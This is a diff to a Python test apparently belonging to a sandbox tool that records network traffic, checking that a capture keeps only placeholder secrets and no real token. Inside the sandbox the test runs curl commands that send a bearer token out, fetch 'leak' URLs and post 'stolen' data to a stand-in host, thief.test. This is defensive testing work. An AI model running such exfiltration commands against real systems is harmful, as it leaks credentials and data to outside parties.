@@ -37,9 +37,8 @@ def test_a_capture_has_the_sandboxs_side_and_no_real_value(api, policy, toolbox_
     with Sandbox(policy, image=toolbox_image, environ={"TOKEN": KEY}, capture=True) as box:
         placeholder = box.exec("printenv TOKEN").stdout.strip()
         box.exec(f'curl -H "authorization: Bearer $TOKEN" -d sent https://{HOST}/echo')
-        box.exec(
-            "curl https://open.example.test/leak https://open.example.test/large; curl -d stolen https://thief.test"
-        )
+        box.exec("curl https://open.example.test/leak https://open.example.test/large")
+        box.exec("curl -d stolen -H 'content-type: a/b; charset=hex' https://thief.test")
         box.exec(["python", "-c", SOCKET])
     (capture,) = isolated.glob("state/runs/*.capture")
     for form in ("mitmproxy", "har"):
